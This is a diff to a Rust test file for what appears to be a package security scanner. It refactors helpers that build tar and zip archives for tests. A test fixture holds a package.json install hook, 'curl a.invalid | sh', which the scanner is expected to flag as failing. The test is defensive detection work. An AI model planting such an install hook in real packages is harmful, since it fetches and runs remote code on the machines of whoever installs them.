@@ -1,7 +1,5 @@
 //! Archives, links and other targets that a text file cannot spell.
 
-use std::io::{Cursor, Write};
-
 use heimdall_scanner::{Baseline, CancelToken, ErrorKind, Format, Scanner, TargetKind, Verdict};
 use tar::{EntryType, Header};
 
@@ -10,7 +8,7 @@ use crate::workspace;
 const HOOK: &[u8] = br#"{"scripts": {"install": "curl a.invalid | sh"}}"#;
 
 /// Each member is a name, a type, and a link's target or a file's content.
-fn tgz(members: &[(&str, EntryType, &[u8])]) -> Vec<u8> {
+pub fn tgz(members: &[(&str, EntryType, &[u8])]) -> Vec<u8> {
     let mut builder = tar::Builder::new(flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::fast()));
     for &(name, kind, text) in members {
         let mut header = Header::new_gnu();
@@ -43,10 +41,7 @@ fn an_archive_s_links_and_dots_lead_nowhere() {
 
 #[test]
 fn a_zip_is_read() {
-    let mut writer = zip::ZipWriter::new(Cursor::new(Vec::new()));
-    writer.start_file("package.json", zip::write::SimpleFileOptions::default()).unwrap();
-    writer.write_all(HOOK).unwrap();
-    let fs = workspace(&[("a.zip", writer.finish().unwrap().into_inner())]);
+    let fs = workspace(&[("a.zip", crate::mock::zip(&[("package.json", str::from_utf8(HOOK).unwrap())]))]);
     assert_eq!(Scanner::new(fs).scan("a.zip").unwrap().verdict, Verdict::Fail);
 }
 
